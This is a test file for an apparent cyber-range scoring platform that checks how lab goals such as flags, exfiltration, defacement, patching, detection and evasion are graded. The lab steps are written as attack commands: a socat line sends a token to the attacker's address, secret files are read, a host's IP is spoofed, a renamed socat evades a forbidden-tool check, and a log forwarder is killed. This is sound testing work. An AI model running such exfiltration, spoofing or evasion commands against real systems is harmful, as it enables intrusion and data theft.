import { globSync, readFileSync, statSync } from 'node:fs';
import { join } from 'node:path';
import { beforeAll, describe, expect, test, vi } from 'vitest';
import { cliJson, engine, home, host, lab } from '../../app/testing/harness.ts';
import { sha256 } from '../base/sha256.ts';
import { toYaml } from '../model/definition/range-spec.ts';
import { LABEL } from '../runtime/docker/engine/labels.ts';
import { signalCapture } from '../runtime/docker/testing/tamper.ts';
import { instant } from '../storage/record/clock.ts';
import { judgeServer } from './testing/judge-server.ts';
import { bootForPlay, outcomes } from './testing/play.ts';

// Answers a probe, or with whatever /srv/page holds.
const SERVICE = `read -r _ target _
while read -r line && [ \${#line} -gt 1 ]; do :; done
printf 'HTTP/1.0 200 OK\\r\\n\\r\\n'
case $target in
  /probe*) printf %s "\${target#*nonce=}" | sha256sum ;;
  /admin) cat /srv/hole ;;
  *) cat /srv/page ;;
esac`;

const NOTE_TYPE = `import type { GoalType } from 'range-studio';
import { reversed } from './lib/text.ts';
export default {
  kind: 'submitted',
  assurance: 'introspected',
  keys: (z) => ({ host: z.string(), path: z.string().default('/root/note') }),
  setup: ({ keys, plant }) => plant(keys),
  gather: ({ keys, evidence }) => evidence.lines('exec/' + keys.host),
  compare: ({ state, gathered, submission }) => ({
    achieved: submission === reversed(state) && gathered.some(({ comm }) => comm === 'sleep'),
    reason: 'Wanted ' + state,
  }),
} satisfies GoalType;`;

const probed = { host: 'box', window_s: 1 };
const files = {
  'challenges.yaml': toYaml({
    challenges: [
      { id: 'up', prompt: 'Go.', goals: [{ id: 'up', type: 'availability', port: 80, ...probed }] },
    ],
  }),
  'collectors.yaml': toYaml({
    collectors: ['log', 'far'].map((name) => ({
      name,
      guest: 'box',
      source: { kind: 'file', path: `/srv/${name}` },
    })),
  }),
  'exploits/admin.sh':
    "#!/bin/bash\r\n[[ $(printf 'GET /admin x\\n\\n' | socat -t 50 - TCP:10.9.0.10:80) = *open* ]]\r\n",
  'exploits/hopeless.sh': 'exit 1',
  'exploits/shot.sh': 'kill -KILL $$',
  'exploits/broken.sh': 'no-such-program',
  'goals/note.ts': NOTE_TYPE,
  'goals/lib/text.ts': "export const reversed = (text: string) => [...text].reverse().join('');",
};

let play: Awaited<ReturnType<typeof bootForPlay>>;
const secrets: string[] = [];

beforeAll(async () => {
  // These logs are written in place, with no forwarder to wait for.
  process.env.RANGE_STUDIO_TELEMETRY_SETTLE_S = '0.01';
  const spec = lab('goals', {
    variables: { port: { type: 'port', default: 2323 } },
    hosts: [host('box', 'lab')],
  });
  play = await bootForPlay(spec, files);
  await play.sh(
    'box',
    `cat >/srv/serve <<'END'\n${SERVICE}\nEND
    echo open >/srv/hole; echo welcome >/srv/page; echo ' 42 ' >/srv/answer; echo booted | tee /srv/log >/srv/far
    setsid socat -t 50 TCP-LISTEN:80,fork,reuseaddr 'EXEC:sh /srv/serve' >/dev/null 2>&1 &
    until socat -u /dev/null TCP:127.0.0.1:80 2>/dev/null; do sleep 0.05; done`,
  );
});

async function steal(path: string, user?: string) {
  const secret = await play.sh('box', `cat ${path}`, user);
  expect(secret).toMatch(/^[0-9a-f]{32}$/);
  secrets.push(secret);
  return secret;
}

const recorded = (stream: string) =>
  globSync(join(play.run.evidence, 'chunks/driver', stream, '*.bin'))
    .sort()
    .flatMap((file) => readFileSync(file, 'utf8').trim().split('\n'))
    .map((line) => JSON.parse(line));

/** For a goal whose service is down, since only those probes are written at once. */
async function probesOf(goal: string, count: number) {
  await expect
    .poll(() => recorded(`probe/${goal}`).length, { timeout: 60_000 })
    .toBeGreaterThanOrEqual(count);
}

describe('submitted goals', () => {
  const onBox = (id, type, keys) => ({ id, type, host: 'box', ...keys });
  const goals = [
    onBox('flag', 'flag', { path: "/srv/it's $(a) flag", owner: 'nobody' }),
    onBox('loot', 'exfiltrate', { path: '/srv/loot', segment: 'lab' }),
    onBox('run', 'execute', { service_user: 'daemon', token_path: '/srv/token' }),
    onBox('control', 'control', { principal: 'bin', secret_path: '/srv/control' }),
    onBox('root', 'privilege', { principal: 'root', secret_path: '/root/secret' }),
    onBox('file', 'answer', { path: '/srv/answer' }),
    { id: 'literal', type: 'answer', value: 'Blue' },
    { id: 'drawn', type: 'answer', variable: 'port' },
  ];
  goals[2].beacon_segment = 'lab';
  const all = (word) => Object.fromEntries(goals.map(({ id }) => [id, word]));
  const stealAll = async () => ({
    flag: await steal('/srv/it*', 'nobody'),
    loot: `before ${await steal('/srv/loot', 'nobody')} after`,
    run: await steal('/srv/token', 'daemon'),
    control: await steal('/srv/control', 'bin'),
    root: ` ${await steal('/root/secret')}\n`,
  });
  let earlier: object;

  test('the right values achieve them, and a packet from the host corroborates', async () => {
    const session = await play.start(goals, { draws: { port: 4000 } });
    expect(await play.sh('box', 'stat -c "%U %a" /srv/it* /srv/loot /srv/token')).toBe(
      'nobody 600\nroot 644\ndaemon 600',
    );
    earlier = await stealAll();
    // The token leaves the host. The loot is only sent back to it, by the attacker.
    await play.sh('box', 'socat -u /srv/token UDP-SENDTO:10.9.0.1:9');
    const { channel } = play.range.guest('attacker');
    const input = Buffer.from(earlier.loot);
    // Its "port unreachable" would quote the datagram, and so send the loot from the host after all.
    await play.sh(
      'box',
      `echo 'table t { chain c { type filter hook input priority 0; udp dport 9 drop; }; }' | nft -f -`,
    );
    await channel.run(['socat', '-u', '-', 'UDP-SENDTO:10.9.0.10:9'], { input }, () => {});

    await play.sh('box', 'echo 0 >/srv/answer');

    expect((await session.submit('root', earlier.flag)).outcome).toBe('not-achieved');
    const values = { ...earlier, file: '42', literal: 'Blue', drawn: '4000' };
    const replies = [];
    for (const [goal, value] of Object.entries(values)) {
      replies.push(await session.submit(goal, value));
    }
    expect(replies.map(({ done }) => done)).toEqual([...Array(7).fill(false), true]);
    const result = await session.score();
    expect(result).toMatchObject({ score: 1, validity: 'valid', achieved_count: 8 });
    expect(result.goals.run).toMatchObject({
      corroborated: true,
      packet: { segment: 'lab', src: '10.9.0.10', dst: '10.9.0.1' },
    });
    expect([result.goals.loot.corroborated, result.goals.flag.corroborated]).toEqual([false, null]);
    expect(result.corroboration.verdicts).toEqual({ run: 'confirmed' });
    expect(await session.score()).toBe(result);
    expect((await session.submit('flag', 'late')).outcome).toBe('closed');
    await session.close();
    expect(await play.sh('box', 'ls /srv /root | grep -cE "flag|loot|token|secret" || true')).toBe(
      '0',
    );
  });

  test("an earlier challenge's secrets fail, and so does a ninth guess", async () => {
    const session = await play.start(goals, { draws: { port: 4001 } });
    const stale = { ...earlier, file: '42', literal: 'blue', drawn: '2323' };
    for (const [goal, value] of Object.entries(stale)) await session.submit(goal, value);
    for (const guess of 'aabcdefg') await session.submit('root', guess);
    expect((await session.submit('root', await steal('/root/secret'))).outcome).toBe('dropped');
    expect((await session.submit('nope', 'x')).outcome).toBe('unknown-goal');
    const result = await session.score();
    expect(outcomes(result)).toEqual(all('failed'));
    expect(result).toMatchObject({ score: 0, validity: 'valid', candidates_dropped: { root: 1 } });
  });

  test.each([
    [{ path: '/srv/page' }, 'it already exists'],
    [{ path: '/nowhere/flag' }, 'its folder does not exist'],
    [{ path: '/srv/flag', owner: 'ghost' }, 'there is no user "ghost"'],
  ])('a plant at %j is refused, and takes the others back', async (keys, cause) => {
    const starting = play.start([goals[1], onBox('bad', 'flag', keys)]);
    await expect(starting).rejects.toMatchObject({
      code: 'plant-failed',
      message: expect.stringContaining(cause),
    });
    expect(await play.sh('box', 'cat /srv/page /srv/loot /srv/flag 2>/dev/null || true')).toBe(
      'welcome',
    );
  });

  test('a judge grades at the end, sees no secret, and is left out of a proof', async () => {
    const requests = await judgeServer((text) => `GRADE: ${text.includes('thorough') ? 0.9 : 0.2}`);
    const judged = ['good', 'poor'].map((id) => ({ id, type: 'judge', rubric: 'Depth.' }));
    const session = await play.start([goals[4], ...judged], { feedback: false });
    const secret = await steal('/root/secret');
    expect(await session.submit('root', secret)).toMatchObject({ outcome: 'recorded', goals: [] });
    expect((await session.submit('good', `A thorough report: ${secret}`)).outcome).toBe('recorded');
    await session.submit('poor', 'Hm.');
    expect(requests).toEqual([]);
    const result = await session.score();
    expect(outcomes(result)).toEqual({ root: 'achieved', good: 'achieved', poor: 'failed' });
    expect(result.score).toBeCloseTo(0.75 + 0.125 + 0.125 * 0.2);
    expect(JSON.stringify(requests)).toContain('A thorough report: [secret]');

    vi.unstubAllEnvs();
    const proof = await play.start([goals[6], ...judged], { exemptJudges: true });
    await proof.submit('literal', 'Blue');
    expect(await proof.score()).toMatchObject({ score: 1, judge_exempt: ['good', 'poor'] });
  });

  test('a custom type plants and reads the record, and the poller latches it', async () => {
    vi.stubEnv('RANGE_STUDIO_POLL_S', '0.1');
    const session = await play.start([
      onBox('note', 'note'),
      onBox('other', 'note', { path: '/root/other' }),
    ]);
    vi.unstubAllEnvs();
    const value = [...(await steal('/root/note'))].reverse().join('');
    await steal('/root/other');
    expect((await session.submit('note', value)).outcome).toBe('not-achieved');
    await session.submit('other', value);
    await play.sh('box', 'sleep 0.5');
    await expect.poll(() => session.board().goals[0].status, { timeout: 60_000 }).toBe('achieved');
    const result = await session.score();
    expect(outcomes(result)).toEqual({ note: 'achieved', other: 'failed' });
    expect(result.goals.other).toMatchObject({
      assurance: 'introspected',
      reason: 'Wanted [secret]',
    });
  });
});

describe('observed goals', () => {
  const severity = { pattern: 'level=(\\w+)', levels: ['info', 'err'], floor: 'err' };
  const observed = (run: string) =>
    [
      { id: 'up', type: 'availability', port: 80, ...probed },
      { id: 'not-up', type: 'availability', port: 81, ...probed },
      { id: 'down', type: 'degrade', port: 81, ...probed },
      { id: 'not-down', type: 'degrade', port: 80, ...probed },
      { id: 'defaced', type: 'tamper', host: 'box', location: '80/index.html' },
      { id: 'patched', type: 'patch', host: 'box', port: 80, exploit: 'admin' },
      { id: 'seen', type: 'detection', collector: 'log', signal: '(?i)^level=err DENIED$' },
      { id: 'unseen', type: 'detection', collector: 'log', signal: 'denied', stealth: true },
      { id: 'quiet', type: 'evade', collector: 'log', severity, threshold: 0, zero_at: 4 },
      { id: 'native', type: 'lotl', host: 'box', forbid: ['nmap', 'sleep'] },
    ].map((goal) => ({ ...goal, id: `${run}.${goal.id}` }));
  const outcomesOf = (result) =>
    Object.fromEntries(Object.entries(outcomes(result)).map(([id, word]) => [id.slice(2), word]));

  test('a noisy player defaces the page and patches nothing', async () => {
    const session = await play.start(observed('a'));
    expect((await session.submit('a.up', 'x')).outcome).toBe('observed-goal');
    const value = await play.sh('attacker', 'cat /tmp/goal-a.defaced-target', 'nobody');
    await play.sh('box', `echo ${value} >/srv/page; echo level=err denied >>/srv/log; sleep 0.5`);
    // Neither of these may pass for a patch.
    await play.sh(
      'attacker',
      'ln -s /bin/false /usr/local/bin/socat; ip route add prohibit 10.9.0.10',
    );
    // The prober's own address answers nothing.
    const scan = 'busybox ping -c1 -W1 10.9.0.254 >/dev/null || echo silent; ip neigh';
    expect(await play.sh('attacker', scan)).toMatch(/^silent[\s\S]*10.9.0.254.* 02:50:/);
    await probesOf('a.down', recorded('probe/a.down').length + 2);
    const result = await session.score();
    expect(outcomesOf(result)).toEqual({
      up: 'achieved',
      'not-up': 'failed',
      down: 'achieved',
      'not-down': 'failed',
      defaced: 'achieved',
      patched: 'failed',
      seen: 'achieved',
      unseen: 'failed',
      quiet: 'failed',
      native: 'failed',
    });
    expect(result).toMatchObject({ validity: 'valid', goals: { 'a.quiet': { partial: 0.75 } } });
    await play.sh(
      'attacker',
      'rm /usr/local/bin/socat; ip route delete 10.9.0.10; busybox ping -c1 10.9.0.10',
    );
    expect(recorded('probe/a.up')[0]).toMatchObject({ status: 'ok', http: 200 });
    expect(recorded('probe/a.down')[0]).toMatchObject({ error: 'Connection refused' });
  });

  test('a quiet player patches, and is not blamed for the one before', async () => {
    const patch = { type: 'patch', host: 'box' };
    const session = await play.start([
      ...observed('b').slice(4, -1),
      { id: 'b.shot', ...patch, port: 80, exploit: 'shot' },
      { id: 'b.killed', ...patch, port: 81, exploit: 'hopeless' },
      { id: 'b.unrun', ...patch, port: 80, exploit: 'broken' },
      { id: 'b.quick', type: 'availability', host: 'box', port: 80, window_s: 7 },
      { id: 'b.brief', type: 'availability', host: 'box', port: 80, window_s: 3600 },
    ]);
    await play.sh('box', 'echo closed >/srv/hole; echo level=info fine >>/srv/log');
    expect(outcomesOf(await session.score())).toEqual({
      defaced: 'failed',
      patched: 'achieved',
      seen: 'failed',
      unseen: 'achieved',
      quiet: 'achieved',
      shot: 'failed',
      quick: 'achieved',
      killed: 'failed',
      unrun: 'failed',
      brief: 'failed',
    });
  });

  test('a player who runs many short programs, none forbidden, is not blamed for the one before', async () => {
    const session = await play.start(observed('d').slice(-1));
    await play.sh('box', 'for count in $(seq 300); do /bin/true; done');
    expect(outcomesOf(await session.score())).toEqual({ native: 'achieved' });
  });

  test('a forbidden program is known under another name', async () => {
    const lotl = (name) => ({ id: name, type: 'lotl', host: 'box', forbid: [name] });
    const session = await play.start(['socat', 'tcpdump'].map(lotl));
    await play.sh('box', 'cp /usr/bin/socat /tmp/harmless; echo >>/tmp/harmless; /tmp/harmless -V');
    expect((await session.score()).goals).toMatchObject({
      socat: { achieved: false, reason: 'socat ran on "box", as harmless.' },
      tcpdump: { achieved: true },
    });
  });

  test("silence earns nothing once a source's log no longer reaches its collector", async () => {
    await play.sh('box', 'setsid socat -u UDP-RECV:514 OPEN:/srv/far,append >/dev/null 2>&1 &');
    await play.sh(
      'attacker',
      `setsid socat -u UNIX-RECV:/dev/log UDP-SENDTO:10.9.0.10:514 >/dev/null 2>&1 &
      echo $! >/tmp/forwarder; until [ -S /dev/log ]; do sleep 0.05; done`,
    );
    const goals = [
      { id: 'unseen', type: 'detection', collector: 'far', signal: 'denied', stealth: true },
    ];
    const defense = { telemetry: [{ source: 'attacker', collector: 'far', sink: 'box' }] };
    const loaded = { ...play.loaded, range: { ...play.loaded.range, defense } };
    expect(outcomes(await (await play.start(goals, { loaded })).score())).toEqual({
      unseen: 'achieved',
    });
    const session = await play.start(goals, { loaded });
    await play.sh('attacker', 'kill $(cat /tmp/forwarder)');
    vi.stubEnv('RANGE_STUDIO_TELEMETRY_ARRIVAL_S', '0.5');
    const result = await session.score().finally(() => vi.unstubAllEnvs());
    expect([result.validity, result.goals.unseen]).toMatchObject([
      'valid',
      { achieved: false, reason: expect.stringContaining('"attacker" no longer reaches it') },
    ]);
  });

  test("a player who answers at the host's address has not defaced it", async () => {
    const session = await play.start([
      { id: 'fake', type: 'tamper', host: 'box', location: '82/' },
    ]);
    const page = `echo HTTP/1.0 200 OK; echo; cat /tmp/goal-fake-target; touch /tmp/asked`;
    await play.sh('box', 'ip link set eth0 arp off');
    await play.sh(
      'attacker',
      `ip address add 10.9.0.10/32 dev eth0
      setsid socat TCP-LISTEN:82,fork SYSTEM:'${page}' >/dev/null 2>&1 &
      busybox arping -U -c 1 -I eth0 10.9.0.10
      until ss -Htn state syn-recv | grep -q :82 || [ -e /tmp/asked ]; do sleep 0.05; done`,
    );
    const result = await session.score();
    await play.sh('attacker', 'ip address delete 10.9.0.10/32 dev eth0');
    await play.sh('box', 'ip link set eth0 arp on');
    expect(outcomes(result)).toEqual({ fake: 'failed' });
  });

  test('hijack refuses a container by name', async () => {
    const starting = play.start([{ id: 'h', type: 'hijack', host: 'box', service: 'socat' }]);
    await expect(starting).rejects.toMatchObject({
      code: 'goal-needs-vm',
      details: { guest: 'box' },
    });
  });

  test('a fault of ours gives indeterminate, and a log that was emptied fails its goals', async () => {
    const session = await play.start([
      ...observed('c'),
      { id: 'c.loot', type: 'exfiltrate', host: 'box', path: '/srv/loot', segment: 'lab' },
    ]);
    await probesOf('c.down', 2);
    const label = [`${LABEL.run}=${play.run.id}`, `${LABEL.role}=prober`];
    const [prober] = await engine.docker.listContainers({ filters: { label } });
    await Promise.all([
      engine.docker.getContainer(prober.Id).kill(),
      signalCapture(play.range, 'KILL'),
    ]);
    await play.sh('box', ': >/srv/log');
    play.recorder.driver.gap('exec/box', 'exec-witness-restart', instant());
    await session.submit('c.loot', await steal('/srv/loot'));
    await expect.poll(() => play.events.some(({ code }) => code === 'prober-dead')).toBe(true);
    const result = await session.score();
    const { loot, seen, unseen, quiet, ...others } = outcomesOf(result);
    expect([seen, unseen, quiet]).toEqual(Array(3).fill('failed'));
    expect(Object.values(others)).toEqual(Array(7).fill('indeterminate'));
    expect([loot, result.validity]).toEqual(['achieved', 'indeterminate']);
    expect(result.corroboration).toMatchObject({
      incomplete: true,
      verdicts: { 'c.loot': 'unverifiable' },
    });
  });
});

test('no secret is in any argv, log, event or stream but the packets that carried it', async () => {
  const session = await play.start([{ id: 'last', type: 'flag', host: 'box', path: '/srv/last' }]);
  const secret = await steal('/srv/last');
  // Only this program, a player's, has a secret among its arguments.
  await play.sh('box', 'sh -c "sleep 0.5; :" player "$(cat /srv/last)"');
  await session.submit(secret, secret);
  await session.submit('last', `It is ${secret.toUpperCase()}`);
  await session.submit('last', secret);
  await session.score();
  await session.close();
  await play.job.stop();

  const kept = globSync(join(home, '**/*'))
    .filter((file) => statSync(file).isFile() && !file.includes('/pcap/'))
    .map((file) => readFileSync(file, 'latin1'));
  const everything = [...kept, JSON.stringify(play.events), JSON.stringify(process.env)].join('\n');
  expect(everything).toContain(sha256(secret));
  expect(recorded('exec/box').some(({ argv }) => argv.includes('/srv/last'))).toBe(true);
  const masked = recorded('exec/box').filter(({ argv }) => argv.join().includes('[secret]'));
  expect(masked.map(({ argv }) => argv.slice(-2))).toEqual([['player', '[secret]']]);
  expect(recorded('exec/attacker').filter(({ argv }) => /\[secret/.test(argv))).toEqual([]);
  expect(secrets.length).toBeGreaterThan(4);
  expect(secrets.filter((one) => everything.toLowerCase().includes(one))).toEqual([]);

  const { findings } = await cliJson('receipt', play.run.evidence, '--unsigned');
  expect(findings.containment).toMatchObject({ violations: [], doubts: [] });

  const plant = { goal: 'last', guest: 'box', path: '/srv/last', sha256: sha256(secret), size: 32 };
  expect(recorded('plants').slice(-2)).toMatchObject([
    { event: 'planted', ...plant },
    { event: 'unwound', reason: 'finished', ...plant },
  ]);
  expect(recorded('submissions').slice(-3)).toMatchObject([
    { goal: '[secret]', outcome: 'unknown-goal' },
    { goal: 'last', outcome: 'not-achieved', text: 'It is [secret]' },
    { goal: 'last', outcome: 'achieved', sha256: sha256(secret) },
  ]);
  expect(recorded('challenge').slice(-3)).toMatchObject([
    { event: 'started', version: 1, goals: [{ id: 'last', host: 'box' }] },
    { event: 'achieved', goal: 'last', at: expect.any(Number) },
    { event: 'scored', result: { score: 1 } },
  ]);
});
